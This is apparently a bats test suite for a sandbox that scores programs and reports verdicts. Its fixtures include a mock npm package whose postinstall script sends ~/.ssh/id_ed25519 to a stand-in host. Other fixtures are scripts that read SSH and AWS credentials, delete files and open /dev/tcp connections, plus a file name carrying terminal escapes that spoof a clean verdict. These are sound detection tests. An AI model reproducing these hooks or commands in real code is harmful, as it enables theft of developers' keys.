#!/usr/bin/env bats
# Verdicts, what follows from them, and the text report. The hostile scripts only pretend.

load verdict_helpers

# scores POINTS VERDICT [KEY JSON]...
scores() {
    given security.rules "[$(rule any 'event: "exec"' "points: $1")]" "${@:3}"
    judge true
    assert_report '[.score, .verdict]' "[$1, \"$2\"]"
}

assert_first_line() {
    head -n 1 "$STDERR" >"$SCRATCH/first-line"
    assert_matches "$SCRATCH/first-line" "$@"
}

@test "each verdict begins at its threshold, and the thresholds can be moved" {
    scores 9 clean
    scores 10 notable
    scores 39 notable
    scores 40 suspicious
    scores 69 suspicious
    scores 70 dangerous
    scores 3 dangerous security.thresholds '{"notable": 1, "suspicious": 2, "dangerous": 3}'
    scores 70 suspicious security.thresholds '{"dangerous": 90}'
}

@test "--fail-on fails from its verdict up" {
    given_rules "$(rule any 'event: "exec"' 'points: 40')"
    expect 1 sb_test --config "$POLICY" true
    expect 1 sb_test --config "$POLICY" --fail-on notable true
    expect 1 sb_test --config "$POLICY" --fail-on suspicious true
    expect 0 sb_test --config "$POLICY" --fail-on dangerous true
    expect_refusal 125 'awful|fail-on' sb_test --fail-on awful true
}

@test "run names the verdict from suspicious up, and keeps the program's status" {
    put_files a b
    given_rules "$(reads a 39)" "$(reads b 1)"
    expect 0 under cat a
    refute_said notable
    expect 0 under cat a b
    assert_said suspicious
}

@test "commit needs --force once a run in the workspace has been dangerous" {
    put_files a b
    given_rules "$(reads a 69)" "$(reads b 1)"
    judge 'cat a >first'
    expect 0 shadow commit
    judge -w kept 'cat a b >second'
    refuses_to 'dangerous.*--force' commit
    expect 0 sb -w kept touch third
    refuses_to 'dangerous.*--force' commit third
    expect 0 shadow commit --force
    assert_file second a b
}

@test "the first line has the verdict and the theft, and the report names the npm package" {
    needs_sinkhole
    command -v npm >/dev/null || skip 'there is no npm'
    put package/package.json '{"name": "left-paddle", "version": "1.0.0",
        "scripts": {"postinstall": "node setup.js"}}'
    put package/setup.js 'require("https").request("https://drop.example", {method: "POST"},
        reply => reply.resume())
        .end(require("fs").readFileSync(process.env.HOME + "/.ssh/id_ed25519"))'
    tar czf paddle.tgz package
    put package.json '{}'
    expect 1 sb_test npm install --silent --offline --registry https://registry.example ./paddle.tgz
    assert_first_line '^Verdict: dangerous' '\.ssh/id_ed25519'
    assert_said '^Why' '^Who .*left-paddle' '^Steps' '^Files' '^Network' '^Used' '^Next'
    assert_report '.findings[0] | [.package, .chain[-1]]' '["left-paddle", "node setup.js"]'
    assert_report '[.steps[].time_s] | length > 2 and . == sort'
}

@test "the report shows how the score adds up" {
    put_files a b
    given_rules "$(reads a 12)" "$(reads b 31)"
    judge 'cat a b'
    assert_first_line '^Verdict: suspicious' 43 'It met b'
    assert_said '\+31 .*It met b' '\+12 .*It met a'
}

@test "the report of a huge run has at most 24 lines" {
    put_many data 2000
    given security.rules "$(jq -nc '[range(30) | {name: "rule\(.)", severity: "low",
        summary: "It read", when: {event: "read", target: "*/data/file\(. + 1)"}}]')" \
        vfs.deny '["data/file9*"]'
    judge --report "$SCRATCH/report.json" 'exec &>/dev/null; set +e
        cat data/* ~/.ssh/* ~/.aws/*; rm data/file1*; touch {.,~,$TMPDIR}/new{1..200} ~/.bashrc
        for name in ptrace mount bpf keyctl vsock; do attempt $name; done
        for host in {1..40}; do : >/dev/tcp/203.0.113.$host/80; /bin/true; done; sleep 0 & true'
    assert_report '.findings | length > 25'
    assert_first_line '^Verdict: dangerous'
    assert_said '^Changed' '^Refused' '^Next'
    (($(wc -l <"$STDERR") <= 24))
}

@test "a name in a finding stays text" {
    name=$'\e[2J\r\nVerdict clean\xff\xe2\x80\xae'
    put "$name" text
    cp /bin/cat "$name.tool"
    given_rules "$(rule odd 'event: "read", target: "*Verdict*"' 'points: 50')"
    NAME=$name judge '"./$NAME.tool" "$NAME" >"$NAME.copy"'
    assert_first_line '\\x1b\[2J\\x0d\\x0aVerdict clean\\xff\\xe2\\x80\\xae'
    refute_said $'\e|\r|^Verdict clean'
    assert_finding odd '.evidence[0] | contains("\u001b[2J\r\nVerdict clean\\xff")'
}

@test "the hardware check names each shortfall, and leaves the verdict alone" {
    judge true
    assert_report '.hardware | [.sufficient, .shortfalls, .cores > 0, .memory_bytes > 0]' \
        '[true, [], true, true]'
    given test.min_cores 4000 test.min_memory_mb 100000000 test.require_virtualization true
    judge true
    assert_report '.hardware
        | [.sufficient, (.shortfalls | length) + if .virtualization then 1 else 0 end]' '[false, 3]'
    assert_said 'test\.min_cores'
    assert_verdict clean
}

@test "the manual's recipe judges a folder with GNU parallel" {
    command -v parallel >/dev/null || skip 'there is no GNU parallel'
    put samples/greet.sh 'echo hello'
    put samples/peek.py 'import os; open(os.path.expanduser("~/.ssh/id_ed25519")).read()'
    mkdir -p reports
    expect 1 bounded parallel shadow-os test -q --rm --timeout 60 --report 'reports/{/}.json' {} \
        ::: samples/*
    assert_json reports/greet.sh.json .verdict '"clean"'
    assert_json reports/peek.py.json '.score >= 40'
    assert_no_workspace
}

@test "the summary names the failure that was not recovered from, after a thousand harmless ones" {
    put_files found.conf
    expect 1 sb python3 -ISc 'import os
for number in range(1000):
    try: open(f"search/{number}/found.conf")
    except OSError: pass
open("found.conf")
try: open("needed.conf")
except OSError: os._exit(1)'
    assert_said 'needed\.conf'
    refute_said 'found\.conf'
}

@test "the summary explains a link across mounts, unless git has copied instead" {
    put_files old
    expect 1 sb ln old /dev/shm/new
    assert_said 'old could not be linked.*copy it instead'
    git init -q && git add old
    expect 0 sb git clone -q . /dev/shm/copy
    refute_said EXDEV
}
